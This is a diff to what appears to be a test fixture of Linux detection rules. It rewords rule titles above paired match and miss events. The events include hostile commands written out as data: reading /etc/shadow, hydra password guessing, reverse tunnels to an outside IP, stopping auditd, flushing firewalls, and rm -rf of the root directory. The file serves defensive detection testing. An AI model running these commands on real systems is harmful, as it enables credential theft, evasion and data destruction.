@@ -81,14 +81,14 @@ A web shell was written into a site:
     - {action: file_create, user: www-data, target: /var/www/html/uploads/a.php}
   miss:
     - {action: file_create, user: www-data, target: /var/www/html/uploads/a.png}
-A command looked at a Linux host or its network:
+A Linux command looked at the system or its network:
   match:
     - {action: command, format: shell_history, command: whoami}
     - {action: command, format: shell_history, command: cat /etc/passwd}
   miss:
     - {action: command, format: shell_history, command: id -u}
     - {action: command, format: shell_history, command: cat /etc/motd}
-Many different commands looked at a Linux host within minutes:
+Many different Linux commands looked at the system within minutes:
   match:
     - - {action: command, format: shell_history, command: whoami, user: pat}
       - {action: command, format: shell_history, command: id, user: pat}
@@ -99,7 +99,7 @@ Many different commands looked at a Linux host within minutes:
       - {action: command, format: shell_history, command: ss -antp, user: pat}
   miss:
     - - {action: command, format: shell_history, command: whoami, user: pat, times: 9}
-A tool scanned the network from a Linux host:
+A Linux tool scanned the network:
   match:
     - {action: command, format: shell_history, command: sudo nmap -sS 10.0.0.0/24}
     - {action: command, format: shell_history, command: nc -zv 10.0.0.9 1-1024}
@@ -114,12 +114,12 @@ A command searched for ways to become root:
     - {action: command, format: shell_history, command: ./linpeas.sh}
   miss:
     - {action: command, format: shell_history, command: find /srv -perm 644}
-Network traffic was captured on a Linux host:
+A Linux tool captured network traffic:
   match:
     - {action: command, format: shell_history, command: tcpdump -i eth0 -w a.pcap}
   miss:
     - {action: command, format: shell_history, command: man tcpdump}
-The password hashes of a Linux host were read:
+Linux password hashes were read:
   match:
     - {action: command, format: shell_history, command: cat /etc/shadow}
     - 'Mar  9 06:00:01 web sudo:      pat : TTY=pts/0 ; PWD=/home/pat ; USER=root ; COMMAND=/bin/cp /etc/shadow /tmp/s'
@@ -169,7 +169,7 @@ A Linux process's memory was read for secrets:
     - {action: command, format: shell_history, command: gcore $(pidof sshd)}
   miss:
     - {action: command, format: shell_history, command: cat /proc/meminfo}
-A tool guessed or cracked passwords from a Linux host:
+A Linux tool guessed or cracked passwords:
   match:
     - {action: command, format: shell_history, command: 'hydra -l root -P list ssh://10.0.0.9'}
   miss:
@@ -265,12 +265,12 @@ A server or a program in a temporary folder changed what starts or who gets in:
     - 'Mar  9 06:00:01 web crontab[9]: (www-data) REPLACE (www-data)'
   miss:
     - {action: file_create, target: /etc/cron.d/a, process: /usr/bin/dpkg}
-An account was created on a Linux host:
+A Linux account was created:
   match:
     - 'Mar  9 06:00:01 web useradd[9]: new user: name=sam, UID=1002, GID=1002, home=/home/sam, shell=/bin/bash'
   miss:
     - 'Mar  9 06:00:01 web useradd[9]: failed adding user ''sam'', exit code: 9'
-An account was added to a group that controls a Linux host:
+A Linux account was given administrator rights:
   match:
     - 'Mar  9 06:00:01 web usermod[9]: add ''sam'' to group ''sudo'''
   miss:
@@ -365,7 +365,7 @@ SSH was run with a password on the command line or a key from a temporary folder
     - {action: command, format: shell_history, command: ssh -i /tmp/k root@db}
   miss:
     - {action: command, format: shell_history, command: ssh -i ~/.ssh/k root@db}
-Auditing or a security agent was stopped on a Linux host:
+Linux auditing or a security agent was stopped:
   match:
     - {action: command, format: shell_history, command: systemctl stop auditd}
     - {action: command, format: shell_history, command: setenforce 0}
@@ -378,26 +378,26 @@ The kernel was told to stop auditing:
     - 'type=CONFIG_CHANGE msg=audit(1773036001.000:9): op=set audit_enabled=0 old=1 auid=1000 ses=2 res=1'
   miss:
     - 'type=CONFIG_CHANGE msg=audit(1773036001.000:9): op=set audit_enabled=1 old=1 auid=1000 ses=2 res=1'
-The firewall of a Linux host was switched off:
+The Linux firewall was switched off:
   match:
     - {action: command, format: shell_history, command: ufw disable}
     - {action: command, format: shell_history, command: iptables -F}
   miss:
     - {action: command, format: shell_history, command: iptables -L -n}
     - {action: command, format: shell_history, command: iptables -F DOCKER}
-A tunnel was opened from a Linux host:
+A Linux command opened a tunnel:
   match:
     - {action: command, format: shell_history, command: 'ssh -fN -R 2222:localhost:22 pat@203.0.113.5'}
     - {action: command, format: shell_history, command: './chisel client 203.0.113.5:80 R:socks'}
   miss:
     - {action: command, format: shell_history, command: ssh web ls -R /srv}
     - {action: command, format: shell_history, command: 'ssh -L 5432:db:5432 web'}
-A cryptocurrency miner ran on a Linux host:
+A Linux cryptocurrency miner ran:
   match:
     - {action: command, format: shell_history, command: './a -o stratum+tcp://pool.example:3333'}
   miss:
     - {action: command, format: shell_history, command: grep stratum /etc/ntp.conf}
-A command destroyed data on a Linux host:
+A Linux command destroyed data:
   match:
     - {action: command, format: shell_history, command: rm -rf --no-preserve-root /}
     - {action: command, format: shell_history, command: rm -rf /var/lib/mysql}
